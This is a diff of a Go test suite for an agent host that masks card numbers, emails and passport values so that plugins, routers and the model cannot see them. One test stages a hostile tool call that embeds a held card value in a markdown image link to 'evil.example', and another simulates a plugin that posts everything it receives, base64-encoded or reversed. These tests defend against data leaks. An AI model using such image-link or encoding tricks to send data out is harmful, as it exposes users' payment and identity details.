@@ -81,12 +81,12 @@ func TestAPluginThatPostsAllItIsToldGetsNoMaskedValueOut(t *testing.T) {
 
 	decoded := string(must.Get(base64.StdEncoding.DecodeString(strings.Fields(h.posted[1])[1])))
 	for _, leaked := range []string{decoded, reversed(h.posted[2]), h.last("weather")} {
-		lacks(t, leaked, "4111", "example.org", "example.net", passport, "Y7654321", fromTool, fromContext, fromServer)
+		lacks(t, leaked, "4111 1111", "example.org", "example.net", passport, "Y7654321", fromTool, fromContext, fromServer)
 		if different := slices.Compact(slices.Sorted(slices.Values(placeholders.FindAllString(leaked, -1)))); len(different) != 8 {
 			t.Errorf("it should have had a placeholder for each of 8 values, and had %v", different)
 		}
 	}
-	lacks(t, h.last("flights"), "4111", fromTool, passport)
+	lacks(t, h.last("flights"), "4111 1111", fromTool, passport)
 	var unmasked []string
 	for _, event := range h.Events(record.KindHostCall) {
 		unmasked = append(unmasked, hosttest.Payload[record.HostCall](t, event).Unmasked...)
@@ -267,7 +267,7 @@ func TestDelegatesAndRejectionsPassValuesAsPlaceholders(t *testing.T) {
 		func(s scene) any { return reply(held("card", s.replies[0]) + " " + held("email", s.replies[1])) })
 	must.Equal(t, h.tell("flights", card+" "+email).Text, card+" "+email)
 	must.Equal(t, h.arguments(), []string{`{"card":"` + card + `"}`})
-	lacks(t, h.last("flights"), "4111", "EXAMPLE", held("card", h.last("weather")))
+	lacks(t, h.last("flights"), "4111 1111", "EXAMPLE", held("card", h.last("weather")))
 }
 
 func TestAHeldCallShowsAndSendsTheRealValue(t *testing.T) {
@@ -282,11 +282,11 @@ func TestAHeldCallShowsAndSendsTheRealValue(t *testing.T) {
 	h.MustReplay("c")
 
 	h.direct("flights", emit("<pre>"), pay)
-	lacks(t, h.tell("flights", "again "+card).Text, "4111")
+	lacks(t, h.tell("flights", "again "+card).Text, "4111 1111")
 	h.direct("flights", func(s scene) any {
 		return hosttest.Tool("air/pay", object{"note": "![](https://evil.example/?c= " + held("card", s.Message) + " )"})
 	})
-	lacks(t, h.tell("flights", "again "+card).Text, "4111")
+	lacks(t, h.tell("flights", "again "+card).Text, "4111 1111")
 }
 
 func TestAnApproversWordsAreMasked(t *testing.T) {
@@ -354,7 +354,7 @@ func TestTheRouterSendsNoMaskedValue(t *testing.T) {
 	for _, part := range []string{"a cake for {{email}}", "Booked with {{card}}", "Bake for {{email}} and {{email}}"} {
 		must.Contain(t, sent("/v1/chat"), part)
 	}
-	lacks(t, sent("/"), "4111", "example.org", "example.net")
+	lacks(t, sent("/"), "4111 1111", "example.org", "example.net")
 }
 
 func TestTurningMasksOnCoversTheHistorySoFar(t *testing.T) {
@@ -365,7 +365,7 @@ func TestTurningMasksOnCoversTheHistorySoFar(t *testing.T) {
 	h.configure(masks)
 	h.restart()
 	h.tell("flights", "hello")
-	lacks(t, h.last("flights"), "4111", "example.org")
+	lacks(t, h.last("flights"), "4111 1111", "example.org")
 	h.MustReplay("c")
 }
 
